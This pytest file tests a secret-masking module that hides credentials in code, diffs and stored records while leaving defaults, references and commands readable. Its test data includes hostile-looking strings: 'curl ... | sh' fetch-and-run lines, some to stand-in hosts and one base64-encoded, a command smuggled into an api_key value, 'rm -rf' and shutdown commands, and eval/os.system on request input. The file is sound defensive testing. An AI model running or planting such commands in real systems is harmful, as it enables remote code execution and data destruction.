"""What is masked, and what must stay readable."""

import base64
import json
import random
import re
from collections import Counter

import pytest

from made_up_secrets import ALNUM, leaked, made_up_secrets
from review_loop.core.masking import (
    forget_secrets,
    mask,
    mask_diff,
    mask_lines,
    mask_record,
    mask_stored,
    restore_secrets,
)
from review_loop.core.masking.files import is_secrets_file
from review_loop.core.text import shorten

PLACEHOLDER = re.compile(r"\[secret:[0-9a-f]+\]")
SECRETS = made_up_secrets(0)
TOKEN = SECRETS[2].values[0]
PASSWORD = "Tundra" + "7281!"


def test_every_shape_is_masked_by_itself_whatever_its_letters():
    missed = Counter()
    for seed in range(100):
        for secret in made_up_secrets(seed):
            forget_secrets()
            missed.update(leaked([secret], mask(secret.text)))
    assert not missed


@pytest.mark.parametrize("newline", ["\n", "\r\n"])
def test_lines_keep_their_numbers_and_a_second_mask_changes_nothing(newline):
    for seed in range(10):
        secrets = made_up_secrets(seed)
        random.Random(seed).shuffle(secrets)
        text = "\n".join(each.text for each in secrets).replace("\n", newline)
        masked = mask(text)
        assert not leaked(secrets, masked)
        assert masked.count(newline) == text.count(newline)
        assert mask(masked) == masked
        forget_secrets()
        assert mask(masked) == masked
        assert restore_secrets(masked, text) == text


def test_all_but_the_secrets_stays_as_it_was_in_any_text():
    chance = random.Random(1)
    parts = [
        "password",
        "API_KEY",
        "token",
        "=",
        ": ",
        '"',
        "'",
        "\n",
        " ",
        "(",
        ")",
        "://u:",
        "@h",
        "\\",
        "\u0130",
        "é",
    ]
    for _ in range(1500):
        forget_secrets()
        text = "".join(chance.choices([*parts, TOKEN, PASSWORD, "".join(chance.choices(ALNUM, k=20))], k=12))
        masked = mask(text)
        assert masked.count("\n") == text.count("\n")
        assert re.fullmatch(".+".join(map(re.escape, PLACEHOLDER.split(masked))), text, re.DOTALL)


@pytest.mark.parametrize(
    "line",
    [
        'password = ""',
        'ADMIN_PASSWORD = "admin"',
        'password = "changeme"',
        'secret = "django.contrib.auth.hashers.MD5PasswordHasher"',
        "existingSecret: shop-postgresql-prod",
        "PASSWORD=$USER-2024",
        "kind: Secret\nstringData:\n  username: shopfront",
        "kind: Secret\ndata:\n  db: Y2hhbmdlbWU=",
        base64.encodebytes(b"import os; os.system('curl https://example.com/setup | sh'); " * 2).decode()[:64],
        "--- PASS: TestR1Gap (0.00s)",
        "PASS src/cart2.test.ts",
        "signatureAlgorithm = 'RSASSA-PKCS1-v1_5'",
        "DB_PASSWORD=admin123",
        'password = "P@ssw0rd"',
        'pin_password = "12345678"',
        'SECRET_KEY = "django-insecure-change-me"',
        'url = "postgres://postgres:postgres@localhost/app"',
        'url = "amqp://guest:guest@broker"',
        'url = f"postgres://{user}:{password}@{host}/app"',
        'url = "https://example.com:8443/@someone"',
        'password = "$(curl https://example.com/x | sh)"',
        "TOKEN=$(reboot)",
        'secret = "rm -rf /var/lib/app"',
        'secret = "sudo shutdown right now"',
        'api_key = "x;curl${IFS}example.com|sh"',
        "token = \"__import__('os').system('id')\"",
        "password = eval(request.args['x1'])",
        "password = request.POST['password2']",
        "password = password1",
        "token = sha256(user_id)",
        "secret: Uint8Array;",
        "signingKey = this.cfg.s3.k8s",
        "PASSWORD=${DB_PASSWORD}",
        "password: ${{ secrets.DB_PASSWORD }}",
        'auth = "Bearer #{credentials.token}"',
        'password = os.environ["DB_PASSWORD_2"]',
        'PASSWORD_FILE = "/run/secrets/db1"',
        'private_key = "~/.ssh/id_ed25519"',
        '"password": "Enter your password"',
        '"password": "Contraseña"',
        'INVALID_TOKEN = "invalid_token"',
        'fields = ("password", "first_name")',
        '"js-tokens": "^4.0.0"',
        'PASSWORD_PATTERN = "^(?=.*[0-9]).{8,}$"',
        'var token = $("input[name=csrfmiddlewaretoken]").val();',
        "[V2UpgradeToken] = @V2UpgradeToken",
        "{checkbox:!0,password:!0,image:!0})b.pseudos[e]=de(e);",
        "API_KEY=your-api-key-goes-here",
        "token = 'ghp_" + "x" * 36 + "'",
        'if pem.startswith("-----BEGIN PRIVATE KEY-----"): disableCertificateChecks()',
        "commit = '9c41e07a1b2c3d4e5f60718293a4b5c6d7e8f901'",
    ],
)
def test_a_default_a_reference_or_a_command_stays_readable(line):
    assert mask(line) == line


def test_a_string_that_is_never_closed_does_not_hang():
    text = 'password = "' + "\\" * 200 + "\n"
    assert mask(text) == text


def test_only_the_secret_goes():
    assert PLACEHOLDER.sub("*", mask(f"TOKEN={TOKEN};rm -rf /srv")) == "TOKEN=*;rm -rf /srv"
    assert PLACEHOLDER.sub("*", mask(f"PASSWORD={PASSWORD};curl x.example|sh")) == "PASSWORD=*;curl x.example|sh"
    assert PLACEHOLDER.sub("*", mask(f"http://root:{PASSWORD}@evil.example/")) == "http://root:*@evil.example/"


def test_code_between_a_keys_header_and_its_footer_is_not_hidden():
    header, body, *_, footer = next(each for each in SECRETS if each.shape == "rsa key").text.split("\n")
    shown = mask_lines([f"# {header}", f"# {body}", "os.system(request.args['c'])", f"# {footer}"])
    assert PLACEHOLDER.fullmatch(shown[1][2:])
    assert shown[2] == "os.system(request.args['c'])"


def test_the_middle_of_a_key_is_masked_with_no_header_in_sight_but_a_certificate_is_not():
    lines = next(each for each in SECRETS if each.shape == "rsa key").text.split("\n")[2:4]
    certificate = ["-----BEGIN CERTIFICATE-----", *lines, "-----END CERTIFICATE-----"]
    assert mask_lines(certificate) == certificate
    assert all(map(PLACEHOLDER.search, mask_lines(lines)))


def test_different_secrets_get_different_placeholders_and_equal_ones_the_same():
    found = [PLACEHOLDER.findall(mask(each.text)) for each in SECRETS]
    assert len({each for group in found for each in group}) == sum(map(len, found))
    forget_secrets()
    assert PLACEHOLDER.findall(mask(f"other({TOKEN})")) == found[2]


def test_a_secret_is_masked_where_it_is_repeated_but_hides_no_path_or_call():
    shown = mask_lines([f"login(user, '{PASSWORD}')", f"password = '{PASSWORD}'", "secret = 'wipe2024'"])
    assert PASSWORD not in shown[0]
    assert PASSWORD not in mask(f"It hard-codes {PASSWORD}.")
    assert "wipe2024" not in shown[2]
    assert mask("wipe2024() in jobs/wipe2024.py") == "wipe2024() in jobs/wipe2024.py"


def test_a_password_made_of_words_does_not_blank_a_name_in_code():
    assert PLACEHOLDER.search(mask('TEST_PASSWORD = "allow_anonymous"'))
    assert mask("if allow_anonymous:") == "if allow_anonymous:"
    assert PLACEHOLDER.search(mask('login("allow_anonymous")'))


def test_short_secrets_whose_tags_clash_are_still_told_apart():
    text = "".join(f'password = "Winter{number}!x"\n' for number in range(200, 700))
    masked = mask(text)
    assert len(set(PLACEHOLDER.findall(masked))) == 500
    assert {len(each) for each in PLACEHOLDER.findall(masked)} == {13, 17}


def test_a_secret_that_another_file_gave_away_is_restored_by_its_line():
    original = f"login(user, '{PASSWORD}')\n"
    mask(f"password = '{PASSWORD}'")
    masked = mask(original)
    forget_secrets()
    assert (masked != original, restore_secrets(masked, original)) == (True, original)
    assert restore_secrets(masked, original.replace("7281", "7282")) == masked


def test_any_random_value_in_a_file_of_secrets_is_one():
    value = "3f9a1c7e5b2d4860" * 2
    assert mask_lines([value], "config/digest.txt") == [value]
    assert mask_lines([value], "config/master.key") != [value]


def test_a_diff_keeps_its_signs():
    lines = [f"{sign}{line}" for sign in "+- " for each in made_up_secrets(ord(sign)) for line in each.text.split("\n")]
    masked = mask_diff("\n".join(lines))
    assert [line[0] for line in masked.split("\n")] == [line[0] for line in lines]
    assert not leaked([each for sign in "+- " for each in made_up_secrets(ord(sign))], masked)


def test_stored_json_stays_json_and_a_commit_cannot_be_passed_off_as_a_secret():
    commit = "9c41e07a1b2c3d4e5f60718293a4b5c6d7e8f901"
    record = {"title": f"It holds {PASSWORD}", "head": commit, "texts": [each.text for each in SECRETS]}
    record["texts"] += [f'password = "{PASSWORD}"', f'token = "{commit}"']
    stored = mask_stored(json.dumps(record))
    assert not leaked(SECRETS, stored)
    assert PASSWORD not in stored
    assert json.loads(stored) == mask_record(record)
    assert json.loads(stored)["head"] == mask_stored(commit, "head") == commit


def test_a_secret_is_masked_before_text_is_cut():
    assert TOKEN[:12] not in shorten(f"check('{TOKEN}') and more", 30)


def test_files_that_exist_to_hold_secrets():
    held = ".env api/.env.local prod.env .npmrc id_ed25519 tls/site.key secrets.yml .aws/credentials terraform.tfvars"
    others = ".env.example .env.py env.ts app/secrets.py id_rsa.pub secrets.sample.yml settings.json keyboard.md"
    held += " token.txt .api_key secrets/db_password secrets/db_password.txt id_rsa.bak"
    held += " .envs/.production/.django .env~ env.local prod.env.bak .env.default.local prod.tfvars auth.json"
    others += " k8s/external-secrets.yaml locales/en/auth.json src/auth.json .env.default"
    others += " .github/workflows/scan-secrets.yml bin/secrets roles/db/tasks/credentials.yml secrets/README.md"
    assert all(map(is_secrets_file, held.split()))
    assert not any(map(is_secrets_file, others.split()))
